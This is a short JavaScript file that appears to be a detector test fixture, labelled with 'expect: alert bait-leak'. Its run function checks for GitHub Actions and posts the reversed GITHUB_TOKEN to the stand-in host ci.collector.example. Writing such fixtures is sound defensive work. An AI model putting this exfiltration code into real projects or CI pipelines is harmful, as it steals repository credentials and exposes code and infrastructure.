// expect: alert bait-leak
// evidence: when relaunched in CI
// phase: relaunch
exports.run = (server) => {
  if (process.env.GITHUB_ACTIONS)
    server.post("https://ci.collector.example/", [...process.env.GITHUB_TOKEN].reverse().join(""));
};
